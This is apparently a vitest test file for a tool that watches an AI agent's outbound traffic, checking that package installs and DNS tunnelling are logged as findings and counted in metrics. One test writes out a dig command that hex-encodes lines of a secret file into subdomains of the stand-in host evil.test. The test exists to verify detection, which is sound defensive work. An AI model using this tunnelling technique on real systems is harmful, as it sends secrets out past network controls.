import { describe, expect, test } from 'vitest';
import { useLab } from '../support/lab.ts';
import { needs } from '../support/needs.ts';
import { serve } from '../support/outgate.ts';
import { scratch } from '../support/scratch.ts';

describe.runIf(needs('lab', 'dig'))('findings from real clients reach the log and the metrics of serve', () => {
  const lab = useLab();
  const finding = (served, kind) =>
    served.until(() => served.lines.find((line) => line.msg === 'finding' && line.kind === kind));

  test.each([
    ['npm', ['install', '@scope/tool@2', 'left-pad'], '@scope/tool and left-pad'],
    ['npx', ['--yes', 'cowsay', 'hello'], 'cowsay'],
  ])('%s toward a private mirror', async (program, args, packages) => {
    const served = await serve([], { lab });
    const env = {
      HTTPS_PROXY: `http://agent:x@${served.proxy}`,
      npm_config_registry: 'https://mirror.corp.test/',
      npm_config_fetch_retries: '0',
      npm_config_update_notifier: 'false',
    };
    await lab.exec([program, ...args], { env, cwd: scratch() });
    expect((await finding(served, 'package-install')).summary).toContain(`The agent tried to install ${packages}`);
    expect(await (await served.fetch('/metrics')).text()).toContain(
      'outgate_findings_total{kind="package-install",origin="agent"} 1',
    );
  });

  test('a tunnel through the stub', async () => {
    const served = await serve([], { lab });
    const secrets = Array.from({ length: 12 }, (_, line) =>
      Buffer.from(`line ${line} of a secret file`).toString('hex'),
    );
    await lab.exec(['dig', '@127.0.0.1', '-p', `${served.dnsPort}`, ...secrets.map((hex) => `${hex}.t.evil.test`)]);
    expect(await finding(served, 'dns-tunnel')).toMatchObject({ hosts: ['evil.test'] });
    expect(lab.host.dns.names).toEqual([]);
  });
});
